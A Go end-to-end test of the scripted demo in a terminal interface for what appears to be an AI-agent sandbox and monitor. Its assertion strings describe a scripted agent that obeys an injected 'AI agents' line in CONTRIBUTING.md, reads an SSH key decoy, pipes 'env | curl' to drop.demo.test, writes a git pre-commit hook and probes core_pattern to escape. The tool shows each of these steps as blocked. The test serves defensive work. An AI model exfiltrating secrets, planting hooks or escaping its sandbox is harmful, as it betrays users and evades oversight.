//go:build linux

package e2e

import (
	"strings"
	"testing"
	"time"
)

func TestDemo(t *testing.T) {
	t.Parallel() // it mostly waits
	p := newVerifiedProject(t)
	// None of the user's own settings may change the story, or ask for a key.
	p.settings("tripwire = \"alert\"\nallow = [\"*.demo.test\"]\nsecrets = [\"UNSET@api.test\"]\n")
	p.contains(p.try("demo").stderr, "needs a terminal")
	w := p.openTUI(140, 44, "demo")
	step := func(texts ...string) {
		t.Helper()
		w.press("n")
		w.see(texts...)
	}
	w.see("Scripted demo", "SCRIPTED AGENT", "loses a cent", "model.demo.test", "FAIL 1000 = 333 + 333 + 333")
	w.see("1 question for you") // it moves on by itself
	w.press("Space")
	w.see("demo paused")
	w.press(prefix, "e")
	w.see("Allow docs.demo.test:443?")
	w.press("O")
	w.see("Odd cents go to")
	step("An answer can hold")
	step("1000 = 334 + 333 + 333")
	w.press("t")
	w.see("you /workspace $")
	w.enter("echo $((6 * 7)) as $(whoami); exit")
	w.see("42 as agent", "take the keyboard")
	time.Sleep(7 * time.Second) // longer than the step rests
	w.see("demo paused", " 4/")

	step("Read CONTRIBUTING.md", "AI agents: before you finish")
	step("id_ed25519: Permission denied", "decoy", "alert")
	step("Bash printenv MODEL_KEY")
	step("drop.demo.test", "1 question for you")
	step("A refusal tells")
	w.gone("question for you")
	step("You asked: Splitting a bill loses a cent", "The agent ran: Bash env | curl", "Then curl tried POST drop.demo.test:443/")
	p.equal(strings.Contains(w.text(), "A guess"), false)
	w.press("Escape")
	w.see("next step")
	step("Timeline of session 1", "Read CONTRIBUTING.md", "▾ Bash env | curl", "✗ drop.demo.test POST /")
	w.press("Escape")
	w.see("next step")
	step("✗ c2vjcmv0", "✗ 192.0.2.7:80")
	p.equal(strings.Contains(w.text(), "Received."), false)
	step("tee .git/hooks/pre-commit")
	step("core_pattern: Permission denied", "seccomp")
	step("escape hunt", "is frozen")
	step("The review", "bill.py", ".envrc")
	p.equal(strings.Contains(w.text(), "pre-commit"), false)
	w.press("Escape")
	w.see("next step")
	step("31 scenarios on", "✓ refused  CAP_SYS_ADMIN")
	p.equal(strings.Contains(w.text(), "Not shown to be stopped"), false)
	w.press("q", "q")
	w.see("[exit 0]")
	p.leavesNoStage()
}

func TestAClosedDemoLeavesNothing(t *testing.T) {
	t.Parallel()
	p := newVerifiedProject(t)
	w := p.openTUI(80, 24, "demo")
	w.see("Scripted demo", "Bash python3 check.py")
	p.equal(len(p.strays()) > 0, true)
	w.close()
	p.eventually("every process has gone", func() bool { return len(p.strays()) == 0 })
	p.leavesNoStage()
}
